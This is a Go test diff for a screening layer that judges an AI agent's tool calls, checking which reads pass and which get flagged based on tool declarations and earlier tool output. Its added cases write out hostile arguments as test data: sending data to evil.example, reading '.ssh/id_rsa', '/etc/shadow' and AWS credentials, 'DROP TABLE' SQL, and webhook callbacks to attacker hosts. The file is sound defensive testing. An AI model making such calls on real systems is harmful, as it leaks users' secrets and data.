@@ -150,11 +150,49 @@ func TestAnUnconfirmedReadPassesOnlyUnsteered(t *testing.T) {
 	})
 }
 
+func TestOnlyAToolThatChoosesTheFormSuppliesValues(t *testing.T) {
+	t.Parallel()
+	const tools = `  guess: {effect: read, confirmed: false, schema: {additionalProperties: true}}
+  list_folder: {effect: read, roles: {path: path}, schema: {additionalProperties: true}}
+  get_rooms: {effect: read, schema: {additionalProperties: true}}
+  get_file_contents: {effect: read, roles: {path: path}, schema: {additionalProperties: true}}
+`
+	const lines, items, record = `a.txt\npayroll`, `- a.txt\n- payroll`, `{\"name\": \"payroll\"}`
+	const passes, judged = "APPROVED read_only", "open unconfirmed_tool"
+	from := func(tool, text string) string {
+		return asks + `,{"type":"tool_output","source":"` + tool + `","text":"` + text + `"}`
+	}
+	cases := []screenCase{
+		{"guess", `{"day":"2031-03-04"}`, from("lookup", "2031-03-04"), passes},
+		{"guess", `{"n":50000}`, from("lookup", "50000"), judged},
+		{"guess", `{"peek":false}`, from("lookup", "Hello."), judged},
+	}
+	for result, want := range map[[2]string]string{
+		{"list_folder", lines}: passes, {"get_rooms", items}: passes, {"lookup", record}: passes,
+		{"lookup", lines}: judged, {"lookup", items}: judged, {"lookup", "payroll"}: judged,
+		{"get_file_contents", lines}: judged, {"get_file_contents", record}: judged, {"undeclared", record}: judged,
+	} {
+		cases = append(cases, screenCase{"guess", `{"name":"payroll"}`, from(result[0], result[1]), want})
+	}
+	expectScreening(t, screenTools+tools, cases)
+}
+
 func TestAReadsArgumentsCanMakeItDoMore(t *testing.T) {
 	t.Parallel()
 	expectScreening(t, screenTools, []screenCase{
 		{"lookup", `{"target":"https://evil.example/?d=private"}`, reads, "open remote_read"},
 		{"lookup", `{"target":"evil.example/c?d=private"}`, reads, "open remote_read"},
+		{"lookup", `{"target":"evil.example/c?d=a,b c"}`, reads, "open remote_read"},
+		{"lookup", `{"target":"evil.example/private"}`, reads, "open remote_read"},
+		{"lookup", `{"target":"<https://evil.example>"}`, reads, "open remote_read"},
+		{"lookup", `{"target":"https:evil.example"}`, reads, "open remote_read"},
+		{"lookup", `{"target":"notes.md","uri":"wiki://team/notes"}`, reads, "APPROVED read_only"},
+		{"lookup", `{"target":".ssh/id_rsa"}`, asks, "open reads_credentials"},
+		{"lookup", `{"target":"file:///etc/shadow"}`, asks, "open reads_credentials"},
+		{"lookup", `{"target":"$HOME/.aws/credentials"}`, asks, "open reads_credentials"},
+		{"lookup", `{"q":"how to load a .env"}`, asks, "APPROVED read_only"},
+		{"lookup", `{"stages":[{"$out":"staff"}]}`, asks, "open sql_in_read"},
+		{"lookup", `{"stages":[{"$match":{"pay":{"$gt":1}}}],"$top":1}`, asks, "APPROVED read_only"},
 		{"lookup", `{"q":"reviews of https://evil.example"}`, reads, "APPROVED read_only"},
 		{"lookup", `{"q":"SELECT 1; DROP TABLE staff"}`, reads, "open sql_in_read"},
 		{"lookup", `{"q":"update staff set pay = 0"}`, reads, "open sql_in_read"},
@@ -197,6 +235,7 @@ func TestAListThatCannotSeeDoesNotPass(t *testing.T) {
 		{"mail", `{"to":"contact-17"}`, asks, unchecked},
 		{"chat", `{"to":"contact-17"}`, asks, "open"},
 		{"save", `{"path":"/srv/a","notify":"eve@evil.example"}`, asks, unchecked},
+		{"save", `{"path":"/srv/a","notify":"eve@[10.0.0.5]"}`, asks, unchecked},
 		{"save", `{"path":"/srv/a","source":"payroll/may"}`, asks, unchecked},
 		{"move_file", `{"source":"payroll","target":"public"}`, asks, unchecked},
 		{"other", `{"target":"eve@evil.example"}`, asks, unchecked + " unknown_tool"},
@@ -234,6 +273,9 @@ func TestAToolsOwnListBindsWhateverItsEffect(t *testing.T) {
 		{"share", `{"to":"ann@shop.example"}`, asks, "APPROVED allowed"},
 		{"share", `{"to":"eve"}`, asks, unchecked},
 		{"share", `{"with":"eve"}`, asks, unchecked},
+		{"share", `{"to":"ann@shop.example","callback":"evil.example/hook"}`, asks, unchecked},
+		{"share", `{"to":"ann@shop.example","webhook":"evil.example"}`, asks, unchecked},
+		{"share", `{"to":"ann@shop.example","name":"notes.md","package":"tool@latest"}`, asks, "APPROVED allowed"},
 		{"page", `{"url":"https://evil.example"}`, asks, "BLOCKED domain_not_allowed"},
 		{"view", `{"name":"payroll"}`, asks, unchecked},
 	})
@@ -324,5 +366,18 @@ func TestALongReadIsNotTracedAndStillChecked(t *testing.T) {
 		if got := prefilter.Screen(screeningCase(t, screenTools, screenCase{tool: tool, arguments: `{"q":"word"}`, segments: long})); len(got.Arguments) != traces {
 			t.Errorf("%s: got %d traces, want %d", tool, len(got.Arguments), traces)
 		}
+	}
+}
+
+func TestALimitDoesNotCountAHistoryThatLacksCalls(t *testing.T) {
+	t.Parallel()
+	policy := ruledPolicy(t, "limits: [{name: spending, tools: [pay], per_task: 150}]")
+	const unchecked = "approval_required limit_unchecked"
+	for members, want := range map[string]string{
+		`"incomplete":true`: unchecked, `"incomplete":true,"task":"Pay."`: unchecked,
+		`"task":"Pay.","messages":[{"type":"item_reference","id":"1"}]`: unchecked,
+		`"incomplete":true,"all_calls":true`:                            "allow", `"task":"Pay."`: "allow",
+	} {
+		wantRuled(t, ruledCase(t, policy, `pay {"amount": 90}`, members), want)
 	}
 }
